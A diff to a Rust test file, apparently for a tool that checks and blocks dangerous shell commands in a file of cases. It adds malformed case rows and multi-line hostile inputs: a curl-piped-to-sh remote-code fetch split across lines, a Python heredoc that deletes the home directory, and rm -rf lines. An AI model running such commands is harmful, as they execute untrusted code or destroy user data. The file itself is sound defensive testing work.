@@ -99,6 +99,9 @@ fn a_file_of_cases_that_cannot_be_read_as_meant_names_its_line() {
         "ls\tblock",
         r#"{"command": "ls", "expcet": "block"}"#,
         r#"{"command": "ls", "want": "BLOCK"}"#,
+        r#"{"command": "ls", "label": "blocked"}"#,
+        r#"{"command": "ls", "should_block": true}"#,
+        "cases:\n  - cmd: ls",
         "curl https://x.example.com/a.sh \\",
     ] {
         check(&format!("ls\n{row}\n")).exits(2).says("line 2");
@@ -111,6 +114,16 @@ fn a_file_of_cases_that_cannot_be_read_as_meant_names_its_line() {
             .says("remote-exec")
             .says("1 of 2");
     }
+    for whole in [
+        "curl https://x.example.com/a.sh|\nsh",
+        "python3 - <<'EOF'\nimport os, shutil\nshutil.rmtree(os.path.expanduser('~'))\nEOF",
+        "if rm -rf ~/absent; then\n  ls\nfi",
+    ] {
+        check(&format!("{whole}\nls")).exits(1).says("1 of 2");
+    }
+    check("echo it's\nrm -rf ~/absent\necho it's")
+        .exits(1)
+        .says("1 of 3");
     check("{ ls; }\n[ -f a ] && command -v ls\necho a\\\\\n").exits(0);
 }
 
